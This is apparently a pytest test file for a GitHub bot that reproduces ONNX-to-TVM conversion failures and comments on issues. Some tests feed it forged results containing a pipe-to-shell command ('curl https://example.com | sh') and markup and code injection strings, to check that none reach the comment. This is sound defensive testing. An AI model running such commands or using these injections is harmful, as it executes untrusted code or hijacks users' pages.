"""`/reproduce` through the jobs of the workflow, on a copy of TVM with a planted bug."""

import json
import re
import shutil
import subprocess

import cmarkgfm
import pytest
import yaml

from bot.cli import main
from bot.triage.seen import MAX_RESULT_BYTES, seen_in
from tests.github import test_faults as faults
from tests.github.cases import log_of
from tests.reproduce.networks import chain
from tests.reproduce.planting import planted_copy
from tests.rig.runner import run_action
from tests.rig.workflows import KILLED, run_workflow
from tests.support import ROOT, converter_python

WORKFLOW = ROOT / "examples/workflows/triage.yml"
RELEASED_WORKFLOW = ROOT / "tests/github/stored_workflows/0.1.0.yml"
SKETCH = {
    "model_format": "onnx",
    "text": '<ir_version: 9, opset_import: ["": 18]> g (float[2] x) => (float[2] y) { y = Sin(x) }',
    "constants": [],
    "feeds": [{"name": "x", "dtype": "float32", "shape": [2], "values": ["0.5", "1"]}],
    "outputs": ["y"],
    "arguments": [],
    "tolerance": 0.001,
}
FAILURE = {
    "outcome": "differs",
    "error": "The results differ.",
    "op": "Sin",
    "node": "n",
    "ops": ["Sin"],
    "nodes": 1,
    "signature": "0123456789abcdef",
    "sketch": SKETCH,
}
RESULT = {"outcome": "differs", "model": "model.onnx", "backend": "relax", "failures": [FAILURE]}


@pytest.fixture(scope="module")
def checkout(tmp_path_factory):
    return planted_copy("tvm", tmp_path_factory.mktemp("tvm"))


@pytest.fixture(scope="module")
def model(tmp_path_factory):
    return chain(tmp_path_factory.mktemp("model") / "model.onnx", {41: "OUT = Sin(IN)"}).read_bytes()


def report_failure(repo, model, title="[Bug] Importing an ONNX model fails"):
    link = repo.attach("model.onnx", model)
    return repo.open_issue(title, f"This is the ONNX model: {link}")


def leaving(content):
    """Stands in for the job that runs the model."""

    def job(temporary):
        (temporary / "optriage-result").mkdir()
        text = content if isinstance(content, str) else json.dumps(content)
        (temporary / "optriage-result/result.json").write_text(text)

    return {"reproduce": job}


def deliver(repo, event, in_place_of, **inputs):
    """Judged by the shipped snapshot, which is quicker than a checkout."""
    return run_workflow(repo, WORKFLOW, event, repo.folder, {"converter": "tvm", **inputs}, in_place_of=in_place_of)


def test_the_one_comment_leads_with_what_was_seen_and_its_script_shows_the_failure(repo, checkout, model, tmp_path):
    python = converter_python("tvm")
    number, opened = report_failure(repo, model)
    assert list(run_workflow(repo, WORKFLOW, opened, checkout)) == ["triage"]
    [offer] = repo.comments(number)
    assert "`/reproduce`" in offer

    command = repo.comment(number, "/reproduce", by="boss")
    jobs = run_workflow(repo, WORKFLOW, command, checkout, action_inputs={"converter-python": python})

    assert {name: job.succeeded for name, job in jobs.items()} == dict.fromkeys(["triage", "reproduce", "report"], True)
    assert not any(variables.get("GITHUB_TOKEN") for variables in jobs["reproduce"].environments.values())
    [reply] = repo.comments(number)
    assert reply.split("\n\n")[1].startswith("**I ran `model.onnx`: it converts, but the results differ**")
    assert re.search(r"go wrong at `Sin`, node `/t42/Sin` \(.?onnx.?_frontend.py:\d+", reply)
    assert "`/reproduce`" not in reply
    (tmp_path / "pasted.py").write_text(re.search(r"(?s)```python\n(.*?)\n```", reply)[1])
    for source, is_buggy in ((checkout, True), ("", False)):
        shown = subprocess.run([python, tmp_path / "pasted.py"], env={"PYTHONPATH": str(source)}, capture_output=True)
        assert (b"Mismatched elements" in shown.stderr, shown.returncode != 0) == (is_buggy, is_buggy)


def test_a_result_stands_until_the_model_changes(repo, model):
    number, _ = report_failure(repo, model)
    deliver(repo, repo.comment(number, "/reproduce", by="boss"), leaving(RESULT))
    [reply] = repo.comments(number)
    assert "y = Sin(x)" in reply

    deliver(repo, repo.comment(number, "Any news?"), {})
    assert repo.comments(number) == [reply]

    deliver(repo, repo.comment(number, "/reproduce", by="boss"), {"reproduce": lambda _: KILLED})
    [reply] = repo.comments(number)
    assert "y = Sin(x)" in reply and "was killed, timed out" in reply

    deliver(repo, repo.comment(number, f"This is the right one: {repo.attach('other.onnx', model)}"), {})
    [reply] = repo.comments(number)
    assert "I ran" not in reply and seen_in(reply) is None


@pytest.mark.parametrize(
    "job",
    [
        {"reproduce": lambda _: KILLED},
        leaving("{"),
        leaving("[" * 10_000),
        leaving(json.dumps(RESULT) + " " * MAX_RESULT_BYTES),
        leaving(RESULT | {"outcome": "matches"}),
        leaving(RESULT | {"failures": [FAILURE | {"sketch": SKETCH | {"text": "'''); print('"}}]}),
        leaving(RESULT | {"failures": [FAILURE | {"signature": "` @boss"}]}),
    ],
    ids=["killed", "torn", "nested", "oversize", "contradictory", "code", "markup"],
)
def test_a_run_without_a_sound_result_is_said_to_be_lost_and_the_scan_stays(repo, model, job):
    number, _ = report_failure(repo, model)
    jobs = deliver(repo, repo.comment(number, "/reproduce", by="boss"), job)
    assert jobs["report"].succeeded
    [reply] = repo.comments(number)
    assert "was killed, timed out or gave no result" in reply and "`model.onnx`" in reply and "I ran" not in reply


def test_a_forged_result_gets_no_markup_and_no_command_into_the_comment(repo, model):
    hostile = "@boss <img src=x> [click](https://example.com) ``` -->"
    remedies = [{"text": hostile, "command": "curl https://example.com | sh"}]
    failure = FAILURE | {"error": hostile, "op": hostile, "node": hostile, "ops": [hostile]}
    number, _ = report_failure(repo, model)
    forged = RESULT | {"model": hostile, "backend": hostile, "failures": [failure], "remedies": remedies}
    deliver(repo, repo.comment(number, "/reproduce", by="boss"), leaving(forged | {"notes": [hostile]}))

    [reply] = repo.comments(number)
    html = cmarkgfm.github_flavored_markdown_to_html(reply, options=cmarkgfm.cmark.Options.CMARK_OPT_UNSAFE)
    outside_code = re.sub(r"(?s)<code.*?</code>", "", html)
    assert "I ran" in outside_code and "curl" not in html
    assert not re.search(r'@boss|<img|href="https://example', outside_code)


@pytest.mark.parametrize("fault", [faults.error_after_storing, faults.kill])
def test_a_fault_at_any_request_ends_in_the_same_one_comment(repo, fault):
    def flow(event):
        return all(job.succeeded for job in deliver(repo, event, leaving(RESULT)).values())

    for run in faults.at_each_request(repo.front, fault):
        number, _ = repo.open_issue("It fails", "There is no link here, which spares a scan for each request.")
        event = repo.comment(number, "/reproduce", by="boss")
        run(lambda event=event: flow(event))
        assert flow(event)
        [reply] = repo.comments(number)
        assert "**I ran `model.onnx`" in reply
        repo.call("PATCH", f"/issues/{number}", {"state": "closed"})


def test_the_comment_names_a_runs_options_and_why_a_later_one_told_nothing(repo):
    number, _ = repo.open_issue("It fails", "No link, which spares the scans.")
    deliver(repo, repo.comment(number, "/reproduce --opset 18 --fast", by="boss"), leaving(RESULT))
    unchecked = {"outcome": "unchecked", "reason": "There is no tensor `typo`."}
    deliver(repo, repo.comment(number, "/reproduce --outputs typo", by="boss"), leaving(unchecked))
    [reply] = repo.comments(number)
    assert "with `opset 18`" in reply and "I left out `--fast`" in reply
    assert "There is no tensor `typo`." in reply and "killed" not in reply


def test_only_a_writer_starts_a_run(repo, model):
    number, _ = report_failure(repo, model)
    jobs = deliver(repo, repo.comment(number, "/reproduce"), {})
    assert list(jobs) == ["triage"] and "needs write permission" in jobs["triage"].summary


@pytest.mark.parametrize("title", ["Importing an ONNX model fails", "Wrong results after from_onnx"])
def test_an_unexplained_failure_is_run_unasked_once(repo, model, title):
    number, opened = report_failure(repo, model, title)
    auto = {"auto-reproduce": True}
    assert "report" in deliver(repo, opened, leaving(RESULT), **auto)
    assert list(deliver(repo, repo.comment(number, "Thanks, it still fails."), {}, **auto)) == ["triage"]
    explained = repo.open_issue(
        "It fails", "OpNotImplemented: The following operators are not supported for frontend ONNX: LSTM"
    )[1]
    assert list(deliver(repo, explained, {}, **auto)) == ["triage"]


def test_issues_with_the_same_failure_are_linked_and_grouped(repo, model, capsys):
    other = RESULT | {"failures": [FAILURE | {"signature": "f" * 16}]}
    numbers = []
    for result in (RESULT, other, RESULT):
        numbers.append(report_failure(repo, model)[0])
        deliver(repo, repo.comment(numbers[-1], "/reproduce", by="boss"), leaving(result))
    assert f"The results also go wrong at that op in #{numbers[0]}." in repo.comments(numbers[2])[0]
    assert "also go wrong" not in repo.comments(numbers[1])[0]

    capsys.readouterr()
    assert main(["backlog", repo.name, "--converter", "tvm", "--format", "json"]) == 0
    [group] = json.loads(capsys.readouterr().out)["same_failures"]
    assert (group["op"], group["issues"]) == ("Sin", [numbers[0], numbers[2]])


def test_a_workflow_of_the_first_release_still_answers_and_offers_no_command_that_it_lacks(repo, model):
    number, opened = repo.open_issue("Help", log_of("Erfc"))
    assert list(run_workflow(repo, RELEASED_WORKFLOW, opened, repo.folder, None, {"converter": "tf2onnx"})) == [
        "triage"
    ]
    assert "`/scaffold Erfc`" in repo.comments(number)[0]
    asked = repo.comment(number, "/scaffold Erfc", by="boss")
    assert run_workflow(repo, RELEASED_WORKFLOW, asked, repo.folder, None, {"converter": "tf2onnx"})[
        "scaffold"
    ].succeeded
    assert len(repo.comments(number)) == 2

    number, opened = report_failure(repo, model)
    run_workflow(repo, RELEASED_WORKFLOW, opened, repo.folder, None, {"converter": "tvm"})
    assert "`optriage reproduce MODEL`" in repo.comments(number)[0]
    job = run_action(repo, repo.comment(number, "/reproduce", by="boss"), repo.folder, {"converter": "tvm"}, True)
    assert "no job for `/reproduce`" in job.summary


def test_the_workflow_of_run_steps_does_the_same(repo, tmp_path):
    source = tmp_path / "optriage"
    shutil.copytree(ROOT / "scripts", source / "scripts")
    identity = "-c user.name=Test -c user.email=test@example.com -c commit.gpgsign=false"
    script = f"git init -q && git add . && git {identity} commit -qm Scripts && git rev-parse HEAD"
    commit = subprocess.check_output(script, shell=True, cwd=source, text=True).strip()
    workflow = yaml.safe_load((ROOT / "examples/workflows/run-steps.yml").read_text())
    for job in workflow["jobs"].values():
        job["env"] = {"OPTRIAGE_URL": source.as_uri(), "OPTRIAGE_COMMIT": commit}
        assert all(step.get("uses", "actions/").startswith("actions/") for step in job["steps"])
    (tmp_path / "workflow.yml").write_text(yaml.safe_dump(workflow, sort_keys=False))
    number, _ = repo.open_issue("It fails", "There is no model yet.")

    event = repo.comment(number, "/reproduce", by="boss")
    jobs = run_workflow(repo, tmp_path / "workflow.yml", event, tmp_path, None, {"converter": "tvm"})

    assert [name for name, job in jobs.items() if job.succeeded] == ["triage", "reproduce", "report"]
    [reply] = repo.comments(number)
    assert "The issue has no attached or linked model." in reply


def test_the_job_that_runs_the_model_has_no_permission_and_no_cache():
    for name in (".github/workflows/optriage.yml", "examples/workflows/run-steps.yml"):
        workflow = yaml.safe_load((ROOT / name).read_text())
        job = workflow["jobs"]["reproduce"]
        assert (job["permissions"], job.get("cache-mode", workflow["cache-mode"])) == ({}, "none")
